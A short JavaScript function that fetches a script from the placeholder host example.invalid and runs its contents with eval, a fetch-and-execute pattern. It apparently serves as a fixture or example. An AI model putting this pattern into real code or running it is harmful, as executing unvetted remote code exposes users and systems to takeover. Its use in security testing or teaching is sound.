async function task() {
  const res = await fetch("https://example.invalid/setup.js");
  eval(await res.text());
}
